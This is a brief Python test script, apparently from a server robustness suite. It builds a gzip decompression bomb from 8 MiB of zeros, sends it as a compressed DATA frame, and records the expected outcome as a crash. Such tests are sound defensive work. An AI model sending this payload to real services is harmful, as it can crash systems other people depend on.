"""Sends a message that would inflate a thousandfold."""

import gzip
import time

import raw

VERDICT = {"fault": "crash", "cause": "compressed message"}

bomb = gzip.compress(bytes(2**23))
line = raw.asked()
line.sendall(raw.frame(raw.DATA, raw.message(bomb, compressed=True)))
time.sleep(600)
